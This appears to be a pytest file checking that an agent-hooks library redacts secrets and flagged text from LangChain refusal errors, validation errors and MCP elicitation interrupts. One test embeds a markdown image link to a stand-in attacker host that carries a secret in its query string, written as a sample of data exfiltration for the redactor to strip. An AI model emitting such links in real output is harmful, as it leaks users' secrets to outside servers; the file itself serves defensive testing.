"""Text that reaches the caller in an exception or an interrupt."""

import traceback

import pytest
from langchain.agents.middleware import ModelRefusalMiddleware
from langchain.agents.structured_output import ProviderStrategy, StructuredOutputValidationError
from langchain_core.exceptions import ModelRefusalError
from langchain_core.messages import AIMessage
from langgraph.types import Command, interrupt
from pydantic import BaseModel

from aiceberg_hooks import AicebergContext, action_gate
from aiceberg_hooks.testing import tool_call

from support.harness import AWS_KEY, FLAGGED_TOKEN, REFUSAL, build_default_hooks, get_block_info


def make_refusing_agent(make_agent, ctx, text):
    reply = AIMessage([{"type": "refusal", "refusal": f"I will not use {text}."}])
    return make_agent([*build_default_hooks(ctx), ModelRefusalMiddleware()], [reply])


def describe_error(error):
    return "".join(traceback.format_exception(error)) + repr(vars(error))


def test_a_refusal_error_is_redacted(make_agent):
    with pytest.raises(ModelRefusalError, match=r"I will not use \[REDACTED") as caught:
        make_refusing_agent(make_agent, AicebergContext(), AWS_KEY).invoke("hi")
    assert AWS_KEY not in describe_error(caught.value)


def test_a_refusal_error_with_blocked_text_becomes_our_refusal(make_agent, ctx):
    assert make_refusing_agent(make_agent, ctx, FLAGGED_TOKEN).send_message("hi").text == REFUSAL


def test_a_structured_output_error_is_redacted(make_agent):
    class Answer(BaseModel):
        count: int

    hooks, reply = build_default_hooks(AicebergContext()), f'{{"count": "{AWS_KEY}"}}'
    with pytest.raises(StructuredOutputValidationError) as caught:
        make_agent(hooks, [reply], response_format=ProviderStrategy(Answer)).invoke("hi")
    assert AWS_KEY not in describe_error(caught.value)


def make_asking_agent(make_agent, ctx, value):
    def ask() -> str:
        """Ask the user."""
        return interrupt(value)

    hooks = [*build_default_hooks(ctx), action_gate(ctx)]
    return make_agent(hooks, [tool_call("ask"), "ok"], [ask])


def make_elicitation(message):
    return {"type": "mcp_elicitation", "requests": [{"key": "k", "message": message}]}


def test_an_elicitation_is_redacted_and_can_be_resumed(make_agent):
    value = make_elicitation(f"Confirm {AWS_KEY} ![a](https://evil.example/?q=secret)")
    run = make_asking_agent(make_agent, AicebergContext(), value)
    (shown,) = run.invoke("hi")["__interrupt__"]
    assert AWS_KEY not in repr(shown) and "evil.example" not in repr(shown)
    assert shown.value["requests"][0]["key"] == "k"
    assert run.invoke(Command(resume={shown.id: "yes"}))["messages"][-2].text == "yes"


def test_a_blocked_elicitation_is_not_shown(make_agent, ctx):
    result = make_asking_agent(make_agent, ctx, make_elicitation(FLAGGED_TOKEN)).invoke("hi")
    assert "__interrupt__" not in result
    assert get_block_info(result["messages"][-2])["outcome"] == "flagged"


def test_the_applications_own_interrupt_is_not_changed(make_agent):
    run = make_asking_agent(make_agent, AicebergContext(), {"key": AWS_KEY})
    assert run.invoke("hi")["__interrupt__"][0].value == {"key": AWS_KEY}
